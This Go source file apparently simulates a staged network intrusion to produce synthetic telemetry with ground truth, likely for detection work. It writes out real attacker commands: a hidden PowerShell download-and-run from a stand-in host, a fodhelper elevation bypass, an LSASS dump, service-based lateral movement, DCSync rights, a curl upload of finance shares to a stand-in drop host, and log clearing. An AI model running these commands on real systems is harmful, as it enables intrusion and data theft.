package simulate

import (
	"fmt"
	"time"
)

const (
	intrusionDay = 2
	implantName  = "synchelper.exe"
)

type intruder struct {
	*company
	command, storage site
}

// intrude plays the intrusion, starting at one user's desktop.
func (c *company) intrude(victim desktop) Truth {
	in := intruder{c,
		site{"cdn.invoice-portal.example", fmt.Sprint("203.0.113.", 10+c.random.IntN(100))},
		site{"files.drop-store.example", fmt.Sprint("203.0.113.", 120+c.random.IntN(100))},
	}
	c.at(intrusionDay, 9, 40)
	start := c.now
	foothold := in.phish(victim)
	in.lookAround(foothold)
	in.persist(foothold)
	c.at(intrusionDay, 12, 20)
	elevated := in.stealCredentials(foothold)
	c.at(intrusionDay, 15, 0)
	onServer := in.takeFileServer(elevated)
	c.at(intrusionDay+1, 2, 10)
	onController := in.takeDomain(onServer)
	in.takeFiles(onServer)
	for _, p := range []*process{onController, onServer} {
		c.wait(2 * time.Minute)
		p.clearSecurityLog()
	}
	return Truth{
		Hosts:     []string{victim.name, c.fileServer.name, c.controller.name},
		Accounts:  []string{victim.user.String(), c.backup.String(), c.builtinAdmin.String()},
		Addresses: []string{in.command.name, in.command.address, in.storage.name, in.storage.address},
		Start:     start,
		End:       c.now,
	}
}

func (in intruder) phish(victim desktop) (implant *process) {
	path := victim.user.profile() + `AppData\Roaming\SyncHelper\` + implantName
	word := victim.openAttachment(fmt.Sprintf("Overdue invoice %d.docm", 1000+in.random.IntN(9000)))
	in.wait(20 * time.Second)
	script := fmt.Sprintf("Invoke-WebRequest https://%s/viewer -OutFile '%s'; Start-Process '%[2]s'", in.command.name, path)
	loader := word.run(powershell, `-NoProfile -WindowStyle Hidden -Command "`+script+`"`)
	loader.runScript(script)
	loader.visit(in.command, "443")
	in.wait(2 * time.Second)
	loader.writeFile(path)
	implant = loader.run(path, "")
	loader.exit()
	in.callHome(implant, 6*time.Hour)
	return implant
}

func (in intruder) callHome(implant *process, span time.Duration) {
	implant.visit(in.command, "443")
	in.every(3*time.Minute, span, func() { implant.connect(in.command, "443") })
}

func (in intruder) lookAround(implant *process) {
	in.wait(12 * time.Minute)
	for _, command := range [][2]string{
		{"whoami", "/all"},
		{"ipconfig", "/all"},
		{"systeminfo", ""},
		{"net", "localgroup Administrators"},
		{"net", `group "Domain Admins" /domain`},
		{"nltest", "/dclist:" + dnsDomain},
		{"net", `view \\` + in.fileServer.name},
	} {
		implant.shell(command[0], command[1])
		in.wait(25 * time.Second)
	}
}

func (in intruder) persist(implant *process) {
	in.wait(5 * time.Minute)
	implant.setValue(`HKU\`+implant.user.sid+`\Software\Microsoft\Windows\CurrentVersion\Run\SyncHelper`, implant.image)
	in.wait(time.Minute)
	implant.shell("schtasks", "/create /tn SyncHelper /sc daily /st 07:00 /tr "+implant.image)
	implant.schedule.writeFile(system32 + `Tasks\SyncHelper`)
}

// stealCredentials gets past the elevation prompt, and reads the backup account's password from memory.
func (in intruder) stealCredentials(implant *process) (elevated *process) {
	implant.setValue(`HKU\`+implant.user.sid+`_Classes\ms-settings\Shell\Open\command\(Default)`, implant.image)
	elevated = implant.runElevated(system32+"fodhelper.exe", "").run(implant.image, "")
	in.wait(3 * time.Minute)
	elevated.open(elevated.lsass, "0x1fffff", "dbgcore.dll")
	elevated.writeFile(`C:\Windows\Temp\lsass.dmp`)
	in.wait(20 * time.Second)
	elevated.connect(in.command, "443")
	return elevated
}

func (in intruder) takeFileServer(from *process) (implant *process) {
	server, path := in.fileServer, `C:\Windows\`+implantName
	share := `\\` + server.name + `\ADMIN$`
	password := fmt.Sprintf("Nightly-%d-copy", 1000+in.random.IntN(9000))
	from.shell("net", fmt.Sprintf("use %s /user:%s %s", share, in.backup, password)).useCredentials(in.backup, server)
	from.kernel.connect(server.site(), "445")
	s := server.logOn(in.backup, overNetwork, ntlm, from.host)
	s.openShare("ADMIN$")
	in.wait(30 * time.Second)
	from.run(system32+"cmd.exe", "/c copy "+from.image+" "+share)
	server.kernel.writeFile(path)
	in.wait(30 * time.Second)
	from.shell("sc", fmt.Sprintf(`\\%s create SyncHelper binPath= %s start= auto`, server.name, path))
	s.openShare("IPC$")
	server.installService("SyncHelper", path)
	in.wait(10 * time.Second)
	from.shell("sc", fmt.Sprintf(`\\%s start SyncHelper`, server.name))
	implant = server.services.run(path, "")
	in.callHome(implant, 11*time.Hour)
	in.wait(time.Minute)
	s.logOff()
	return implant
}

// takeDomain asks the controller to replicate its secrets, then logs on with the hash of the best of them.
func (in intruder) takeDomain(from *process) (remoteShell *process) {
	const getChanges, getAllChanges = "{1131f6aa-9c07-11d1-f79f-00c04fc2dcd2}", "{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}"
	dc := in.controller
	from.useCredentials(in.backup, dc)
	from.visit(dc.site(), "135")
	s := dc.logOn(in.backup, overNetwork, kerberos, from.host)
	s.useDirectoryRight(getChanges)
	s.useDirectoryRight(getAllChanges)
	s.logOff()

	in.wait(8 * time.Minute)
	from.connect(dc.site(), "135")
	s = dc.logOn(in.builtinAdmin, overNetwork, ntlm, from.host)
	remoteShell = dc.svchost.run(system32+`wbem\WmiPrvSE.exe`, "-secured -Embedding").runIn(s, system32+"cmd.exe", "/Q")
	remoteShell.run(system32+"whoami.exe", "/groups")
	in.wait(time.Minute)
	remoteShell.run(system32+"net.exe", `group "Enterprise Admins" /domain`)
	return remoteShell
}

func (in intruder) takeFiles(implant *process) {
	const archive = `C:\Windows\Temp\sync.zip`
	in.wait(10 * time.Minute)
	implant.shell("tar", "-a -c -f "+archive+` D:\Shares\Finance D:\Shares\Sales`).writeFile(archive)
	in.wait(9 * time.Minute)
	implant.shell("curl", "-s -T "+archive+" https://"+in.storage.name+"/upload").visit(in.storage, "443")
	in.wait(14 * time.Minute)
	implant.run(system32+"cmd.exe", "/c del "+archive)
}
